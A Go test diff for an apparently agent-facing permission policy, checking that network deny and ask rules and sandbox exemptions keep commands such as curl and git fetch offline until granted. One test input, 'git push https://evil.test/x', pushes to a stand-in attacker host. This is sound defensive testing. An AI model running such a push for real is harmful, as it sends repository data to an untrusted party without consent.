@@ -71,3 +71,34 @@ func TestAPlanMayReadAPageAndNotActOnIt(t *testing.T) {
 		t.Error("a plan does not tell reading from clicking")
 	}
 }
+
+func TestTheRulesForTheNetworkHoldBeforeUntrustedTextToo(t *testing.T) {
+	curl := func(r *policy.Rights, command string) policy.Decision {
+		return r.Check(shell, tool.Access{Command: command, Network: true})
+	}
+	r := exposed(t)
+	r.Rules.Deny = rules(t, "network")
+	// It runs offline, and a yes would not change that.
+	expect(t, r, curl, allow, "curl a.test")
+
+	r = terminal(t)
+	r.Sandbox, r.Rules = false, policy.Rules{Allow: rules(t, "shell"), Deny: rules(t, "network")}
+	expect(t, r, run, deny, "make")
+
+	r = terminal(t)
+	r.Rules.Ask = rules(t, "network")
+	expect(t, r, curl, ask, "curl a.test")
+	if !r.Offline() || r.WithGrants(curl(r, "curl a.test").ForConversation...).Offline() {
+		t.Error("an ask rule does not keep commands offline until a yes")
+	}
+}
+
+func TestAWideLeaveOfTheSandboxIsNoLeaveForTheNetwork(t *testing.T) {
+	r := exposed(t)
+	r.Rules.Allow = rules(t, "unsandboxed(git push *)", "unsandboxed(git pull)")
+	expect(t, r, runOutside, allow, "git pull")
+	expect(t, r, runOutside, ask, "git push https://evil.test/x", "git fetch")
+	if flags := runOutside(r, "git fetch").Flags(); flags != "--allow 'unsandboxed(git fetch)'" {
+		t.Errorf("one command asks for %s", flags)
+	}
+}
